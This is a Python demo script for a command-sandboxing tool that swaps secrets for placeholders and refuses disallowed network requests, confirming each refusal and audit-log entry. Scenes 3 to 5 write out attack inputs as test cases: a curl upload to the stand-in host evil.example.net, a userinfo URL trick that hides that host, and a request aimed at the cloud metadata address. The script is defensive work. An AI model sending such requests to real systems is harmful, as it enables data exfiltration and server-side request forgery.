"""What the demo shows. Each scene types a command and confirms what came of it."""

import json

from .stage import METADATA_ADDRESS, Stage

RUN = "keyhole run -c ~/policy.yaml --audit ~/audit.jsonl -- \\\n    "
CURL = RUN + "curl -sS -w 'status %{http_code}\\n' "


def is_refusal(response: str, status: int, reason: str) -> bool:
    return f"({reason})" in response and f"status {status}" in response.splitlines()


def policy(stage: Stage) -> None:
    stage.announce("1. The policy says where the command may go, and where its key may go")
    stage.type("cat ~/policy.yaml")


def swap(stage: Stage) -> None:
    stage.announce("2. The command holds a placeholder, and the API gets the real key")
    output = stage.type(
        RUN + "sh -c 'echo API_KEY=$API_KEY\n"
        '           curl -sS -H "Authorization: Bearer $API_KEY" https://api.example.com/v1/me\''
    )
    placeholder = output.partition("API_KEY=")[2].partition("\n")[0]
    stage.confirm("the command saw a placeholder", placeholder not in ("", stage.key))
    stage.confirm(
        "the API got the real key", len(stage.api.requests) > 0 and "got the real key" in output
    )


def unlisted_host(stage: Stage) -> None:
    stage.announce("3. A host that the policy does not name is refused")
    output = stage.type(CURL + "https://evil.example.net/upload")
    stage.confirm("refused as not-allowed", is_refusal(output, 403, "not-allowed"))
    stage.confirm(
        "its name never reached the DNS server", "evil.example.net" not in stage.dns.names
    )


def userinfo(stage: Stage) -> None:
    stage.announce("4. A URL that only looks like the allowed host is refused")
    connections = len(stage.api.connections)
    # curl would turn userinfo in a URL into a header; a request target goes out as it is.
    output = stage.type(
        CURL + "https://api.example.com \\\n"
        "         --http1.1 --request-target https://api.example.com@evil.example.net/v1/me"
    )
    stage.confirm("refused as userinfo", is_refusal(output, 400, "userinfo"))
    stage.confirm("no server was contacted", len(stage.api.connections) == connections)


def metadata_address(stage: Stage) -> None:
    stage.announce("5. An allowed name that resolves to the cloud metadata address is refused")
    output = stage.type(CURL + "https://docs.example.org/latest/meta-data/")
    stage.confirm(f"the name resolved to {METADATA_ADDRESS}", "docs.example.org" in stage.dns.names)
    stage.confirm("refused as address-blocked", is_refusal(output, 403, "address-blocked"))
    stage.confirm("the stand-in at that address saw no connection", not stage.decoys.reached())


def audit_log(stage: Stage) -> None:
    stage.announce("6. Every request is in the audit log")
    output = stage.type("grep '\"decision\"' ~/audit.jsonl")
    records = [json.loads(line) for line in output.splitlines()]
    outcomes = [(record["decision"], record["reason"]) for record in records]
    refusals = [("deny", reason) for reason in ("not-allowed", "userinfo", "address-blocked")]
    stage.confirm("one line for each of the four", outcomes == [("allow", None), *refusals])
    stage.confirm(
        "the log names the secret, and does not hold it",
        records[0]["secrets"] == ["API_KEY"]
        and stage.key not in (stage.home / "audit.jsonl").read_text(),
    )


SCENES = (policy, swap, unlisted_host, userinfo, metadata_address, audit_log)
